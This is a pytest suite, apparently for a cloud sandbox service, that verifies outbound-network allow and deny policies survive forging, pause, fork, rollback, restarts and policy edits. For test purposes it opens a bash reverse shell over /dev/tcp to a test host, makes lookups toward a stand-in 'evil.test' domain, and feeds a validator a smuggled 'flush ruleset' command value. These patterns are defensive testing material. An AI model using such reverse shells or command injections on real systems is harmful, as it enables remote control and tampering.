"""A sandbox's egress policy holds from outside it, through every change in its life."""

import json
import os
import shlex
import signal
import socket
import ssl
from pathlib import Path
from types import SimpleNamespace

import pytest
from e2b import CommandExitException, Sandbox

from harness import wait_until
from harness.certificates import Authority
from harness.echo import Echo
from harness.mcp import Mcp
from harness.namespaces import run

ALL = "0.0.0.0/0"
CLIENT = (Path(__file__).parent / "egress_client.py").read_text()


def expect(sandbox, outcomes):
    """Makes the attempts that are the keys, as root, and compares what came of them."""
    command = shlex.join(["python3", "-c", CLIENT, json.dumps(list(outcomes))])
    seen = json.loads(sandbox.commands.run(command, user="root", timeout=150).stdout)
    assert dict(zip(outcomes, seen, strict=True)) == outcomes


def only(*allowed):
    return {"allow_out": list(allowed), "deny_out": [ALL]}


def denials(cluster, sandbox):
    logs = cluster.api.get(f"/v2/sandboxes/{sandbox.sandbox_id}/logs").json()["logs"]
    return [line["message"] for line in logs if line["fields"]["logger"] == "egress_denied"]


@pytest.fixture(scope="module")
def tls_context(tmp_path_factory):
    authority = Authority(tmp_path_factory.mktemp("tls") / "authority")
    context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
    context.load_cert_chain(*authority.self_signed("test"))
    return context


@pytest.fixture
def site(internet, tls_context):
    """Makes a host that answers with its name on 80, 443 and 8080, and notes what it hears."""

    def make(name, **options):
        host = internet.host(name, **options)
        heard = []

        class Handler(Echo):
            protocol_version = "HTTP/1.1"

            def setup(self):
                heard.append("connection")
                if self.server.server_port == 443:
                    self.request = tls_context.wrap_socket(self.request, server_side=True)
                super().setup()

            def do_GET(self):
                heard.append(self.headers["Host"])
                self.answer(name.encode())

        for port in (80, 443, 8080):
            host.serve_http(Handler, port)
        return SimpleNamespace(address=host.address, heard=heard, dns=host.serve_dns())

    return make


class Chat:
    """A WebSocket-like connection from a sandbox, which sends back each line that it gets."""

    def __init__(self, sandbox, host, to):
        script = f"""
            exec 3<>/dev/tcp/{to}/80
            printf 'GET / HTTP/1.1\\r\\nHost: {to}\\r\\nUpgrade: websocket\\r\\n\\r\\n' >&3
            read <&3; read <&3; read <&3; cat <&3 >&3"""
        with host.listen(80) as listener:
            self.job = sandbox.commands.run(script, background=True, timeout=0)
            self.socket, _ = listener.accept()
        self.socket.settimeout(60)
        self.lines = self.socket.makefile("rb")
        while self.lines.readline().strip():
            pass
        self.socket.sendall(b"HTTP/1.1 101 OK\r\nUpgrade: websocket\r\n\r\n")
        assert self.works()

    def works(self):
        try:
            self.socket.sendall(b"ping\n")
            return self.lines.readline() == b"ping\n"
        except ConnectionError:
            return False

    def expect_reset(self):
        """The sandbox learns of it although neither side has anything to say."""
        with pytest.raises(CommandExitException, match="Connection reset"):
            self.job.wait()
        assert not self.works()


@pytest.mark.sanitize
@pytest.mark.timeout(400)
def test_an_allow_list_holds_before_and_after_resume_and_fork(
    create_sandbox, runtime, cluster, internet, site
):
    named, wild, numbered, evil = map(site, ["a.test", "x.many.test", "plain.test", "evil.test"])
    private = site("intranet.many.test", subnet="10.77.0.0/24")
    policy = only("a.test", "*.many.test", numbered.address, private.address)
    outcomes = {
        ("web", "a.test"): ["a.test"],
        ("tls", "x.many.test", "x.many.test"): "x.many.test",
        ("tcp", numbered.address, 8080): "open",
        ("udp", numbered.address, 53): "open",
        ("tcp", evil.address, 8080): "refused",
        ("udp", evil.address, 53): "refused",
        ("tcp", "a.test", 8080): "refused",
        ("web", evil.address, "evil.test"): ["cut"],
        ("tls", evil.address, "evil.test"): "cut",
        ("tls", evil.address, None): "cut",
        # A forged name leads to the server that really has it.
        ("web", evil.address, "a.test"): ["a.test"],
        ("tls", evil.address, "a.test"): "a.test",
        # An allowed server that hosts other names too never hears of them.
        ("web", "a.test", "a.test", "a.test", "evil.test"): ["a.test", "a.test", "cut"],
        ("tls", named.address, "evil.test"): "cut",
        ("web", "intranet.many.test"): "refused",
        ("web", evil.address, "intranet.many.test"): ["cut"],
        ("dns", "secret.evil.test"): "unresolved",
        ("dns", "many.test"): "unresolved",
    }

    sandbox = create_sandbox(size="small", network=policy)
    expect(sandbox, outcomes)
    recorded = {
        f"denied TCP to {evil.address}:8080",
        f"denied UDP to {evil.address}:53",
        f"denied TCP to {named.address}:8080",
        "denied HTTP to evil.test",
        "denied TLS to evil.test",
        f"denied TCP to {evil.address}:443: no TLS hello with a server name",
        f"denied TCP to {private.address}:80: that address is closed",
        f"denied intranet.many.test at {private.address}: that address is closed",
        "denied a DNS lookup of secret.evil.test",
        "denied a DNS lookup of many.test",
    }
    wait_until(lambda: recorded <= set(denials(cluster, sandbox)), "the denials in the log")
    assert sorted(denials(cluster, sandbox)) == sorted(recorded)

    sandbox.pause()
    sandbox = sandbox.connect()
    expect(sandbox, outcomes)

    (fork,) = cluster.api.post(f"/sandboxes/{sandbox.sandbox_id}/fork", json={}).json()
    assert fork["sandbox"]["network"]["allowOut"] == policy["allow_out"]
    expect(Sandbox.connect(fork["sandbox"]["sandboxID"]), outcomes)

    assert evil.heard == private.heard == evil.dns.queries == []
    assert set(named.heard) == {"connection", "a.test"}
    assert set(wild.heard) == {"connection", "x.many.test"}
    assert set(internet.dns.queries) == {"a.test", "x.many.test", "intranet.many.test"}


@pytest.mark.sanitize
@pytest.mark.timeout(400)
def test_a_change_ends_the_connections_that_it_forbids_and_no_others(
    create_sandbox, runtime, internet
):
    hosts = [internet.host(f"{name}.test") for name in ("kept", "dropped", "one", "two")]
    targets = ["kept.test", "dropped.test", hosts[2].address, hosts[3].address]
    sandbox = create_sandbox(network=only(*targets))
    by_name, by_dropped_name, by_address, by_dropped_address = (
        Chat(sandbox, host, to) for host, to in zip(hosts, targets, strict=True)
    )

    del internet.dns.records["kept.test"]  # nothing depends on the answer's staying the same
    sandbox.update_network(only("kept.test", hosts[2].address))
    by_dropped_name.expect_reset()
    by_dropped_address.expect_reset()
    assert by_name.works()
    assert by_address.works()

    sandbox.update_network({})
    assert by_name.works()
    assert by_address.works()

    sandbox.update_network({"allow_internet_access": False})
    by_name.expect_reset()
    by_address.expect_reset()


def test_a_deny_list_changes_while_paused_and_outlasts_a_rollback_and_a_reboot(
    create_sandbox, api, site
):
    first, second = site("first.test"), site("second.test")
    sandbox = create_sandbox(network={"deny_out": [first.address]})
    path = f"/sandboxes/{sandbox.sandbox_id}"
    expect(sandbox, {("web", "first.test"): "refused", ("web", "second.test"): ["second.test"]})
    snapshot = api.post(f"{path}/snapshots", json={}).json()["snapshotID"]

    sandbox.pause()
    changed = {"allowOut": [first.address], "denyOut": ["203.0.113.0/24"]}
    assert api.put(f"{path}/network", json=changed).status_code == 204
    detail = api.get(path).json()
    assert detail["state"] == "paused"
    assert changed.items() <= detail["network"].items()

    outcomes = {("web", "first.test"): ["first.test"], ("tcp", second.address, 80): "refused"}
    expect(sandbox.connect(), outcomes)
    api.post(f"{path}/rollback", json={"snapshotID": snapshot}).raise_for_status()
    expect(sandbox, outcomes)
    sandbox.pause()
    api.post(f"{path}/connect", json={"memory": False}).raise_for_status()
    expect(sandbox, outcomes)
    api.delete(f"/templates/{snapshot}").raise_for_status()


@pytest.mark.sanitize
def test_bulk_data_passes_a_domain_rule_and_a_flood_of_denials_is_cut_short(
    create_sandbox, cluster, site
):
    site("a.test")
    padding = [f"{number}.{'x' * 50}.test" for number in range(255)]
    sandbox = create_sandbox(network=only(*padding, "a.test"))
    sandbox.commands.run(
        "head -c 4M /dev/urandom >sent && for scheme in http https; do"
        " curl -ksS --data-binary @sent $scheme://a.test | cmp - sent || exit; done"
    )

    expect(sandbox, {("dns", f"{number}.evil.test"): "unresolved" for number in range(80)})
    wait_until(lambda: len(denials(cluster, sandbox)) > 50, "the denials in the log")
    assert denials(cluster, sandbox)[50:] == [
        "denied more: only 50 different denials in 10 minutes are listed"
    ]


def test_an_allowed_name_never_leads_to_the_host(create_sandbox, internet, site):
    elsewhere = site("a.test")
    internet.dns.records["host.test"] = internet.gateway
    sandbox = create_sandbox(network=only("host.test"))
    with socket.create_server((internet.gateway, 80)) as listener:
        forged = ("web", elsewhere.address, "host.test")
        expect(sandbox, {("web", "host.test"): "refused", forged: ["cut"]})
        listener.setblocking(False)
        with pytest.raises(BlockingIOError):
            listener.accept()


def egress_pid(cluster):
    inode = (cluster.dir / "node/net/egress.lock").stat().st_ino
    locks = [line.split() for line in Path("/proc/locks").read_text().splitlines()]
    holders = {int(lock[4]) for lock in locks if lock[5].endswith(f":{inode}")}
    return next(iter(holders & set(cluster.pids())), None)


def test_the_policy_holds_while_the_agent_or_the_egress_program_is_away(
    private_cluster, create_sandbox, internet, site
):
    cluster = private_cluster
    evil, numbered, _ = site("evil.test"), site("plain.test"), site("a.test")
    chat_host, direct_host = internet.host("chat.test"), internet.host("direct.test")
    sandbox = create_sandbox(network=only("chat.test", direct_host.address))
    chat, direct = (
        Chat(sandbox, chat_host, "chat.test"),
        Chat(sandbox, direct_host, direct_host.address),
    )
    sandbox.update_network(only("chat.test", "a.test", direct_host.address, numbered.address))

    # The agent may be away, so a shell in the sandbox takes its orders from a test host.
    with direct_host.listen(7) as listener:
        shell = f"exec 3<>/dev/tcp/{direct_host.address}/7; bash <&3 >&3"
        sandbox.commands.run(shell, background=True, timeout=0).disconnect()
        orders, _ = listener.accept()
    orders.settimeout(60)
    answers = orders.makefile()

    def expect_by_shell(outcomes):
        command = shlex.join(["python3", "-c", CLIENT, json.dumps(list(outcomes))])
        orders.sendall(f"{command}\n".encode())
        assert dict(zip(outcomes, json.loads(answers.readline()), strict=True)) == outcomes

    by_address = {("tcp", numbered.address, 80): "open", ("tcp", evil.address, 8080): "refused"}
    as_usual = by_address | {
        ("web", "a.test"): ["a.test"],
        ("web", evil.address, "evil.test"): ["cut"],
        ("dns", "evil.test"): "unresolved",
    }
    cluster.kill("node")
    expect_by_shell(as_usual)
    pid = egress_pid(cluster)
    cluster.stop()
    expect_by_shell(as_usual | {("dns", "meanwhile.test"): "unresolved"})
    cluster.start()
    assert chat.works()
    assert direct.works()
    late = "denied a DNS lookup of meanwhile.test"
    wait_until(lambda: late in denials(cluster, sandbox), "a denial from while the agent was away")

    with cluster.frozen("node"):
        os.kill(pid, signal.SIGKILL)
        wait_until(lambda: not chat.works(), "the end of the proxied connection")
        closed = {("web", evil.address, "a.test"): "refused", ("dns", "a.test"): "unresolved"}
        expect_by_shell(by_address | closed)
    router = f"--net={cluster.dir}/node/net/router"
    wait_until(lambda: ":3128" in run("nsenter", router, "ss", "-ltn"), "a new egress program")
    expect_by_shell(as_usual)
    assert evil.heard == []
    assert "evil.test" not in internet.dns.queries


def test_a_tenants_default_binds_creates_from_every_front(cluster, site):
    site("a.test")
    key = cluster.new_tenant()
    admin = cluster.client(key)
    assert admin.get("/tenant/network").json() == {"allowInternetAccess": True}
    default = {"allowOut": ["a.test"], "denyOut": [ALL]}
    assert admin.put("/tenant/network", json=default).status_code == 204
    assert admin.get("/tenant/network").json() == default | {"allowInternetAccess": True}
    assert cluster.api.get("/tenant/network").json() == {"allowInternetAccess": True}

    limited = cluster.new_key("sandbox", by=key)["key"]
    agent = cluster.client(limited)
    sandbox = Sandbox.create(api_key=limited, allow_internet_access=True)
    expect(sandbox, {("web", "a.test"): ["a.test"], ("dns", "evil.test"): "unresolved"})

    wider = {"denyOut": ["203.0.113.254"]}
    for refusal in (
        agent.post("/sandboxes", json={"network": wider}),
        agent.put(f"/sandboxes/{sandbox.sandbox_id}/network", json=wider),
        agent.put("/tenant/network", json=wider),
    ):
        assert refusal.status_code == 403
        assert "egress.write" in refusal.json()["message"]

    Mcp(agent).call("sandbox_create", allow_internet_access=True)
    admin.post("/sandboxes", json={"network": wider}).raise_for_status()

    made = [f"/sandboxes/{listed['sandboxID']}" for listed in admin.get("/v2/sandboxes").json()]
    denied = [admin.get(path).json()["network"]["denyOut"] for path in made]
    assert denied == [wider["denyOut"], [ALL], [ALL]]


def test_bad_policies_are_refused_by_name_and_change_nothing(cluster, api, other_tenant):
    sandbox_id = cluster.cli("create", "--allow", "a.test,*.b.test").stdout.strip()
    path = f"/sandboxes/{sandbox_id}/network"
    for network, status, cause in [
        ({"allowOut": ["a.test"]}, 400, "need 0.0.0.0/0 in denyOut"),
        ({"denyOut": ["a.test"]}, 400, "denyOut: 'a.test' is a domain"),
        ({"denyOut": ["203.0.113.1; flush ruleset"]}, 400, "is not an IPv4 address"),
        ({"denyOut": "203.0.113.1"}, 400, "denyOut must be an array"),
        ({"denyOut": [ALL] * 257}, 400, "256"),
        ({"dnsServers": ["203.0.113.1"]}, 501, "dnsServers"),
        ({"egressProxy": {"address": "a.test:1080"}}, 501, "egressProxy"),
        ({"rules": {"a.test": []}}, 501, "rules"),
    ]:
        for response in (
            api.post("/sandboxes", json={"network": network}),
            api.put(path, json=network),
            api.put("/tenant/network", json=network),
        ):
            assert response.status_code == status, response.text
            assert cause in response.json()["message"]
    for mistyped in ({"deny": [ALL]}, {"network": {"denyOut": [ALL]}}):
        for route in (path, "/tenant/network"):
            response = api.put(route, json=mistyped)
            assert response.status_code == 400, response.text
            assert f"no field '{next(iter(mistyped))}'" in response.json()["message"]
    assert other_tenant.put(path, json={}).status_code == 404

    def network(*flags):
        return cluster.cli("network", sandbox_id, *flags, check=True).stdout

    assert network() == f"allow a.test\nallow *.b.test\ndeny  {ALL}\n"
    assert json.loads(network("--deny", "203.0.113.9", "--json")) == {
        "allowInternetAccess": True,
        "denyOut": ["203.0.113.9"],
    }
    assert (network("--no-internet"), network()) == ("", "off\n")
    assert (network("--open"), network()) == ("", "open\n")
